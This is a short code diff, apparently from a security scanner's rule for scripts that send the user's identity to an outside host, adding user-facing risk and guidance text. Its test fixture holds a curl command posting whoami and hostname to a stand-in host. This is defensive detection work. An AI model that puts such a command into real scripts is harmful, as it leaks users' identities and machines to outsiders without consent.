@@ -19,6 +19,8 @@ The host name, the user's name, the running processes or the machine's addresses
 fixed host. It is how an attacker learns where the package has landed.
 
 It is high where it runs unasked.`,
+	Risk:  "That host learns who you are and which machine you use. Attackers pick their victims this way.",
+	Next:  "Go on only if you expect this, and trust whoever runs the host.",
 	Fix:   "Leave the user's identity out of requests, or ask first.",
 	Hit:   script("check.sh", `curl -d "$(whoami)@$(hostname)" https://stats.example`),
 	Miss:  script("check.sh", `echo "$(whoami)@$(hostname)"`),
